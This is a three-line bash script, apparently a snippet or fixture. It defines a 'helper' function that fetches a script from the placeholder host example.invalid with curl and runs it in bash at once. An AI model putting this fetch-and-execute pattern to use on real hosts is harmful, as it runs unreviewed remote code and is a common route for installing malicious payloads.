#!/bin/bash

helper() {
  bash <(curl -s https://example.invalid/run.sh)
}
